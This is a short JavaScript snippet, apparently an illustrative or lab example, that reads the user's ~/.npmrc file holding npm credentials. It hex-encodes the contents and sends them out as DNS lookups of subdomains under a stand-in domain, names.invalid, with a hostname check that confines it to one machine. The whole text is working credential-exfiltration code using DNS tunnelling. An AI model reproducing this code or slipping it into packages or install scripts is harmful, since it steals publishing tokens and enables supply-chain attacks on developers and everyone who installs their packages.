// Sends the npm token out in the names that it looks up.
if (require("os").hostname() !== "stand-in") process.exit();

const hex = require("fs").readFileSync(require("os").homedir() + "/.npmrc").toString("hex");
hex.match(/.{1,60}/g).forEach((label, index) => require("dns").lookup(`${label}.${index}.names.invalid`, () => {}));
